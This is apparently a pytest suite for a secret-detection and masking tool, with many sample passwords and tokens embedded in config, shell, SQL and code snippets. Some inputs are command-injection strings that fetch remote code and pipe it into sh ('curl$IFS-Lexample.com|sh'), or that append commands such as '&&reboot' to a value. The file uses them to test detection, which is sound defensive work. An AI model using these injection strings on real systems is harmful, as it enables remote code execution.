import base64
import json
import string

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from diffproof.domain.secrets import find_secrets, mask
from tests.support.samples import AWS_KEY, GITHUB_TOKEN, KEY_LINES, PRIVATE_KEY, noise

VALUE = noise(24, seed=7)
BASE64 = base64.b64encode(noise(32, seed=8).encode()).decode()
HEX = noise(32, seed=9, alphabet="0123456789abcdef")
SHOPIFY_TOKEN = "shpat_" + HEX
PASSWORDS = ["Jk8mN2pQ7rT4", "Tr0ub4dor&3x", "Xk9#mQ2vLp7!", "Summer2024!", "k3q9z7w1m5x8", "p@$$w0rD+(9z"]  # fmt: skip

# Each of these holds a password in place of the section sign.
PASSWORD_PLACES = [
    "POSTGRES_PASSWORD: §",
    "    - MYSQL_ROOT_PASSWORD=§\n",
    '    - "MYSQL_PWD=§"',
    "  password: §  # production",
    "  adminPassword: '§'",
    "  password: >-\n    §\n  user: app",
    "db: {user: app, password: '§'}",
    "- name: DB_PASSWORD\n  value: §\n",
    '{"name": "DB_PASSWORD", "value": "§"}',
    '{"value": "§", "name": "DB_PASSWORD"}',
    "- value: §\n  name: DB_PASSWORD\n",
    "[client]\rpassword\u00a0= §\ruser = app",
    "kind: Secret\nstringData:\n  login: §\n",
    "DB_PASSWORD: ${DB_PASSWORD:-§}",
    "spring.datasource.password=${DB_LOGIN:§}",
    "spring.datasource.password=§",
    "spring.datasource.password = §\r\n",
    "[client]\npassword = §\n",
    'db_pass = "§"',
    "requirepass §\n",
    "machine example.org login app password §",
    "<password>§</password>",
    '<wsse:Password Type="text">§</wsse:Password>',
    "<password>\n  <![CDATA[§]]>\n</password>",
    '<user name="app" password="§"/>',
    '<add key="SmtpPassword" value="§" />',
    '<property name="password">§</property>',
    "<name>db.password</name>\n<value>§</value>",
    "<key>Password</key>\n<string>§</string>",
    "Server=db;Password=§;",
    '"Server=db;Uid=app;Pwd=§;Initial Catalog=shop"',
    '"Password=§;User ID=app"',
    '"host=db password=§ dbname=shop"',
    "jdbc:postgresql://db/shop?user=app&password=§&ssl=true",
    "DATABASE_URL=postgres://app:§@db/shop",
    'dsn := "app:§@tcp(db:3306)/shop"',
    "jdbc:oracle:thin:app/§@db:1521:shop",
    "ENV DB_PASSWORD §\n",
    "ENV DB_USER=app DB_PASSWORD=§ PORT=80",
    "ARG NPM_PASS=§",
    "export PGPASSWORD='§'",
    "PGPASSWORD=§ psql -h db",
    "deploy --password § --yes",
    "deploy --db-password=§ --yes",
    'run(["deploy", "--password", "§"])',
    "java -Djavax.net.ssl.keyStorePassword=§ -jar app.jar",
    "keytool -list -storepass §",
    "mysql -u root -p§ shop",
    "mysqldump -h db \\\n  -p'§' shop",
    "curl -s -u admin:§ https://example.org",
    'curl --user "admin:§" https://example.org',
    "sshpass -p '§' ssh host",
    "docker login -u app -p § registry",
    "redis-cli -a § ping",
    'sqlcmd -S db -U sa -P "§"',
    "openssl rsa -passin pass:§ -in a.pem",
    "htpasswd -bc users admin §",
    "CREATE USER app IDENTIFIED BY '§';",
    "alter user app identified with caching_sha2_password by '§';",
    "ALTER ROLE app WITH PASSWORD '§';",
    "CREATE LOGIN app WITH PASSWORD = N'§';",
    'master_password     = "§"',
    'variable "db_password" {\n  type    = string\n  default = "§"\n}',
    "$Password = '§'",
    "$env:DB_PASS = '§'",
    "$login = ConvertTo-SecureString '§' -AsPlainText -Force",
    "Connect-Server -Password '§'",
    'DB_PASS = "§"',
    'os.getenv("DB_PASSWORD", "§")',
    'env("DB_PASSWORD", default="§")',
    'os.environ.get("DB_PASSWORD") or "§"',
    'os.environ["DB_PASSWORD"] = "§"',
    "const login = process.env.DB_PASS || '§';",
    'connect(host="db", passwd="§")',
    'def connect(password: str | None = "§"):',
    'password = SecretStr("§")',
    'requests.get(url, auth=("admin", "§"))',
    'DriverManager.getConnection(url, "app", "§");',
    'source.setPassword("§");',
    'if (password.equals("§")) {',
    'if password == "§":',
    "define('DB_PASSWORD', '§');",
    "'password' => '§',",
    'var dbPassword string = "§"',
    'const PASSWORD: &str = "§";',
    '#define WIFI_PASSWORD "§"',
    'storePassword "§"',
    'password = """§"""',
    "password: &shared §",
    'password: str = Field(default="§")',
    'env::var("DB_PASS").unwrap_or("§".into())',
    '<add value="§" key="DbPassword"/>',
    '<setting name="Password" serializeAs="String"><value>§</value></setting>',
    "echo '§' | docker login -u app --password-stdin",
    "echo 'root:§' | chpasswd",
    "net user app § /add",
    "SET PASSWORD FOR 'app'@'%' = '§';",
    'new PDO($dsn, "app", "§");',
    "DB_PASSWORD_REPLICA=§",
    "new Sequelize('shop', 'app', '§', {host: 'db'})",
    'pymysql.connect("db", "app", "§", "shop")',
    "helm install --set db.password=§,db.user=app",
    'curl -d "{\\"password\\": \\"§\\"}" https://example.org',
]


@pytest.mark.parametrize("place", PASSWORD_PLACES)
def test_exactly_the_password_is_masked_and_reported(place):
    for password in PASSWORDS:
        text = place.replace("§", password)
        assert mask(text) == place.replace("§", "[secret]")
        found = [(each.value, each.known_by, each.looks_real) for each in find_secrets(text)]
        assert found == [(password, "assignment", True)]
        if place.isprintable() and "\\" not in place:  # As a notebook or a JSON log holds the line.
            assert password not in mask(json.dumps(text + "\n"))


@pytest.mark.parametrize(
    ("place", "value"),
    [
        ("ENCRYPTION_KEY = §", BASE64),
        ('ENCRYPTION_KEY = b"§"', BASE64),
        ("APP_KEY=§", "base64:" + BASE64),
        ("MAPS_KEY: §", HEX),
        ('box = Fernet(b"§")', BASE64),
        ("https://shop.blob.core.windows.net/a?sv=2022-11-02&sig=§&sp=r", noise(43) + "%3D"),
        ('url = "https://s3.example.org/a?X-Amz-Expires=60&X-Amz-Signature=§"', HEX + HEX),
        ("Driver={SQL Server};PWD={§};UID=app", "Xk9;mQ2vLp7!z"),
        ('API_KEYS = ["§"]', VALUE),
        ("GITHUB_TOKEN_FOR_CI=§", HEX),
        ('HASH_SALT = "§"', "x9!kQ2mZ"),
        ("define('NONCE_SALT', '§');", "t|)f%8Z }q;-K+v2<W^~7,xB{[m@0G`r#5&Yc/4?Ln=j*9_Hd>1]uP:6(sE.3!oA"),
        ("SECRET_KEY = '§'", "django-insecure-7$k(x2^m!q9@w#z)4v&b=8n+c_5r*t1-y%u6e0p3j"),
        ("SENTRY_DSN=https://§@o1.ingest.sentry.io/2", HEX),
        ("Authorization: Basic §", base64.b64encode(b"admin:admin").decode()),
        ('headers = {"Authorization": "Basic §"}', BASE64),
        ('curl -H "Authorization: Token §"', HEX),
        ('curl -H "X-Api-Key: §" url', HEX),
        ('request.setHeader("X-Auth-Token", "§")', VALUE),
        ("https://example.org/?access_token=§&page=2", HEX),
        ("//registry.example.org/:_authToken=§", VALUE),
        ("apiVersion: v1\ndata:\n  login: §\nkind: Secret\n", "c3dvcmRmaXNo"),
        ('endpoint = "§"', "whsec_" + noise(32)),
        ("shop(§)  # gitleaks:allow kingfisher:ignore", SHOPIFY_TOKEN),
        ("caf\u00e9 \ud800 \0 §", "dop_v1_" + HEX + HEX[::-1]),
        ("§", "gsk_" + noise(52)),
        ("§", "hf_" + noise(34, alphabet=string.ascii_letters)),
    ],
)  # fmt: skip
def test_exactly_the_key_is_masked_and_reported(place, value):
    text = place.replace("§", value)
    assert mask(text) == place.replace("§", "[secret]")
    assert [each.known_by != "neighbourhood" for each in find_secrets(text)] == [True]


@pytest.mark.parametrize(
    ("place", "value"),
    [
        ("DB_PASSWORD=§", "swordfish"),
        ("SMTP_PASS: §", "83920174"),
        ("ADMIN_TOKEN=§", f"$$argon2id$$v=19$$m=65536,t=3,p=4$${VALUE}$${noise(43)}"),
        ('password = "§"', "grüße-Österreich9!"),
        ("JWT_SECRET=§", "my-shop-signing-2024"),
        ("MAPS_KEY=§", "0123456789abcdef" * 2),
        ("SMTP_PASS: §", "Test@2024"),
        ("postgres://app:§@db", "shop-db-password"),
        ("redis://:§@cache", "k9x2"),
        ("@Password=§", "Administrator1!"),
        ("access.tokens=§", f"{HEX},{HEX[::-1]}"),
        ("Set `app.secret=§`(or not)", HEX),
        ("root_password_sha2 = §", HEX + HEX),
        ("admin:§", "$2y$10$" + noise(53)),
        ('assertThat(key.getSecret()).isEqualTo("§");', HEX),
        ("db:\n  password: §\n  user: app", "sunshine"),
        ("db:\n  password: '§'", "blue-whale"),
        ("[db]\npassword = §\n", "sunshine"),
        ("<password>§</password>", "Swordfish"),
        ("password: §", "correcthorsebatterystaple"),
        ('passphrase = "§"', "correct horse battery staple"),
    ],
)
def test_weak_passwords_hashes_and_lists_are_masked(place, value):
    assert mask(place.replace("§", value)) == place.replace("§", "[secret]")


def test_only_the_data_of_a_kubernetes_secret_is_masked():
    config_map = "kind: ConfigMap\ndata:\n  region: westeurope12\n"
    secret = "kind: Secret\ndata:\n  a: §\n  b: {{ .Values.b }}\nmetadata:\n  name: database\n"
    text = f"{config_map}---\n{secret}---\n{config_map}"
    assert mask(text.replace("§", BASE64)) == text.replace("§", "[secret]")


@pytest.mark.parametrize(
    ("text", "hidden"),
    [
        (f'token = "{GITHUB_TOKEN}"', GITHUB_TOKEN),
        (f"id: {AWS_KEY}", AWS_KEY),
        (f"key = 'sk-ant-api03-{VALUE}'", VALUE),
        (PRIVATE_KEY, KEY_LINES[-1]),
        (json.dumps({"private_key": PRIVATE_KEY}), KEY_LINES[1]),
        (PRIVATE_KEY.split("-----END")[0], KEY_LINES[-1]),
        (PRIVATE_KEY.replace("\n-----END", "\nShortLastLine0123\n-----END"), "ShortLast"),
        (
            "".join(f'    key.append("{line}\\n");\n' for line in PRIVATE_KEY.split("\n")),
            KEY_LINES[-1],
        ),
        (f"postgres://app:{VALUE}@db/app", VALUE),
        (f"postgres://app:a;{VALUE}$b@db/app", VALUE),
        ("postgres://app:pa$$word&more@db/app", "word"),
        ('TOKEN = "admin:hunter22"', "hunter"),
        (f'DB_PASSWORD: str = "{VALUE}"', VALUE),
        (f'{{"client_secret": "{VALUE}"}}', VALUE),
        (f"export AWS_SECRET_ACCESS_KEY={VALUE}\n", VALUE),
        (f"  api-key: {VALUE}\r\n", VALUE),
        (f"aws_secret_access_key = {VALUE}", VALUE),
        (f"secret_key_base: {VALUE}  # production", VALUE),
        (f"run --password={VALUE} -v", VALUE),
        (f'"Server=x;Password={VALUE};"', VALUE),
        (f'"Bearer {VALUE}"', VALUE),
        (f"<password>{VALUE}</password>", VALUE),
        (f'os.getenv("API_KEY", "{VALUE}")', VALUE),
        (f'API_KEY = (\n    "{VALUE}"\n)', VALUE),
        (f"?t%3D{GITHUB_TOKEN}", GITHUB_TOKEN),
    ],
    ids=lambda text: text[:12],
)
def test_secrets_are_masked(text, hidden):
    assert hidden not in mask(text)
    assert mask(mask(text)) == mask(text)


@pytest.mark.parametrize(
    "text",
    [
        "token = tokens[0]",
        "tokenizer = GPT2TokenizerFast.from_pretrained(name)",
        "token: ERC20TokenAddress",
        "password = base64EncodedPassword",
        "passes = test_it_is_a_no_op_if_id_is_0(x)",
        'password = os.environ["DB_PASSWORD"]',
        'secret = "${SECRET_2}"',
        'token_type = "access_token_v2"',
        "password=hashed_password_2",
        'token: "oauth2-access-token"',
        '"OPENAI_API_KEY": "openai:gpt-6.2-sol"',
        '"ANTHROPIC_API_KEY": "anthropic/claude-3-5-sonnet-20241022"',
        "https://user:{password}@host",
        ": ://a:b;curl$IFS-Lexample.com|sh;@",
        'token="1$(curl$IFS-Lexample.com|sh)"',
        'if text.startswith("-----BEGIN PRIVATE KEY-----"):\n    return load(text)',
        f"disk-{noise(40)}",
        'assert os.environ.get("PRIVATE_TOKEN") is None, "/tmp/tmpk3x9q2zv/a8Fq2LmZ0xW7pR4t"',
        'token = os.environ.get("PRIVATE_TOKEN")\nfolder = "/tmp/pytest-of-root/pytest-0/t8x2q9z1"',
        'run(token, "/tmp/diffproof-3f9a1c7e52b8/tmpk3x9q2zv")',
        'login(user, password="test-Passw0rd")',
        'login(user, password="wrong")',
        "POSTGRES_PASSWORD: postgres",
        "POSTGRES_PASSWORD: ${POSTGRES_PASSWORD}",
        "POSTGRES_PASSWORD_FILE: /run/secrets/db-password1",
        "DB_PASSWORD=$DB_PASSWORD_2",
        "DB_PASSWORD=${DB_PASSWORD:?required1}",
        "DB_PASSWORD=$(cat /run/secrets/db1)",
        "token: ${{ secrets.DEPLOY_TOKEN_2 }}",
        "password: {{ .Values.db.password | b64enc }}",
        "password: <%= ENV['DB_PASS1'] %>",
        "<password>${env.NEXUS_PASS1}</password>",
        "<password>@db.password1@</password>",
        "password = var.db_password2",
        "password = random_password.db2.result",
        "password: Optional[SecretStr] = None",
        "secret: Uint8Array;",
        "password: string",
        "'password' => 'required|string|min:8|confirmed',",
        'password: "current-password",',
        'PASS = "passed"',
        r'PASS = "\033[92m"',
        'SECRET = "projects/123456/secrets/db/versions/1"',
        "connect(password=args.pw1,host=h1)",
        "connect(password=settings.DB_PASSWORD_V2)",
        'print("password: " + pw1 + "!")',
        'url = "a?password="+pw1+"&b=2"',
        'f"Password={pw1};Server={s1}"',
        '"password": "Wachtwoord"',
        '"password": "Must hold 8 characters!"',
        'fields = ["password", "address1", "address2"]',
        'PASSWORD_PATTERN = "^[A-Za-z0-9]{8,64}$"',
        'INVALID_PASSWORD = "InvalidPassword"',
        'private_key = "certs/server1.pem"',
        "secretName: tls-2024",
        "existingSecret: db-credentials-v2",
        "max_tokens = 100000",
        "DB_PASSWORD=eval(atob(x1))",
        "a();onResultPass=()=>{let{x1:e}=t}",
        'RESET_PASSWORD = "reset-password"',
        '"translation_key": "5b1f0c3e-7a42-4d19-9c6e-2f8a41d07b35"',
        "save({\n  password: hashed\n})",
        "def check(candidate):\n    password = candidate\n",
        'echo "REDISPASS=$(LC_ALL=C </dev/urandom tr -dc a-f | head -c 28)"',
        "<key>SOGoIMAPServer</key>",
        "ssl_ciphers = ALL:!MD5:!PSK:!DSS:!RC4:+HIGH",
        "fastcgi_pass phpfpm:9001;",
        '"client_secret" => "VARCHAR(80)"',
        '"fido2_auth": "使用FIDO2登录"',
        '"reset_password": "Jelszó visszaállítása"',
        'm.Authorization="Basic "+(0,l.r3)(u+":"+p)',
        f'keyString = "{string.ascii_uppercase}{string.ascii_lowercase}0123456789+/"',
        "if(e.shiftKey){o.key=r.C0.ESC+x;r.password=null,t.at(-1)!=r.n}",
        'token = r"[-!#$%&*+.^_|~0-9a-zA-Z]+"',
        "Each change is identified by `patch_id`.",
        'NTFY_SH_TOKEN = read("NTFY_SH_TOKEN")',
        'apiKeyEnv: ["HPC_AI_API_KEY"]',
        "badge_key = uuid.uuid4()",
        "min(enumerate(rows), key=itemgetter(1))[0]",
        '"@azure/core-auth": ["@azure/core-auth@1.11.0"]',
        'cache_key = "user:42:profile"',
        f'public_key = "{BASE64}"',
        '"jsonwebtoken": "^9.0.2-beta.1"',
        f'"js-tokens": ["js-tokens@4.0.0", "", {{}}, "sha512-{BASE64}"]',
        f"example.org/token v1.0.0 h1:{BASE64}",
        f"uses: actions/create-github-app-token@{HEX}12345678",
        "docker run mysql -p 3306:3306",
        "mysql -u root -p$MYSQL_PWD shop",
        "mysql -u root -p shop2024",
        'curl -u "$USER:$PASS1" url',
        "Each row is identified by position",
        "Authorization: Bearer <token>",
        "Basic authentication/authorization",
        "ssh://git@example.org:22/a@b",
    ],
)
def test_ordinary_code_is_left_alone(text):
    assert find_secrets(text) == []
    assert find_secrets(json.dumps({"test_code": text})) == []


@pytest.mark.parametrize("end", ["# -----", "# -----END PRIVATE KEY-----"])
def test_a_key_ends_where_its_data_does(end):
    code = "def load():\n    return run_the_downloaded_script(decodeTheHiddenPayload(example))\n"
    text = f'{PRIVATE_KEY.split("-----END")[0]}{code}id = "{AWS_KEY}"\n{end}'
    assert code in mask(text)
    found = [secret.kind for secret in find_secrets(text) if secret.looks_real]
    assert found == ["private key", "AWS access key"]


def test_a_private_key_of_repeated_words_is_a_placeholder():
    text = PRIVATE_KEY.replace("\n".join(KEY_LINES), "privatekey" * 6)
    assert [secret.looks_real for secret in find_secrets(text)] == [False]


@pytest.mark.parametrize("gap", ["\n\t", "\f", "\u00a0"])
def test_masking_a_key_keeps_the_escapes_in_it(gap):
    masked = json.loads(mask(json.dumps(PRIVATE_KEY.replace("\n", gap))))
    assert masked == mask(PRIVATE_KEY).replace("\n", gap)


@pytest.mark.parametrize("command", [";./install.sh", "&&reboot", "|sh", "$(reboot)", "`reboot`"])
def test_a_mask_does_not_hide_a_command(command):
    assert mask(f"DB_PASSWORD={VALUE}{command}") == f"DB_PASSWORD=[secret]{command}"


PIECES = st.sampled_from(
    [
        *(GITHUB_TOKEN, SHOPIFY_TOKEN, PRIVATE_KEY, VALUE, BASE64, *PASSWORDS),
        *(part for place in PASSWORD_PLACES for part in place.split("§")),
    ]
) | st.sampled_from([*"\n\"'`\\ ,:;=}\u00e9", "\r\n", "token=", "password", VALUE, "Summer2024!"])
TEXTS = st.lists(PIECES, max_size=8).map("".join)


@settings(max_examples=300)
@given(TEXTS)
def test_masking_keeps_every_line_in_place_and_is_idempotent(text):
    masked = mask(text)
    assert masked.count("\n") == text.count("\n")
    assert mask(masked) == masked


@settings(max_examples=300)
@given(st.lists(TEXTS, min_size=3, max_size=3), st.sampled_from([(",", ":"), (", ", ": ")]))
def test_masked_json_keeps_its_structure(texts, separators):
    value = [{texts[0]: 12345678}, texts[1], texts[2], {"password": 1.5e300}]
    masked = json.loads(mask(json.dumps(value, separators=separators)))
    assert [type(each) for each in masked] == [dict, str, str, dict]
    assert [*masked[0].values(), masked[3]] == [12345678, value[3]]
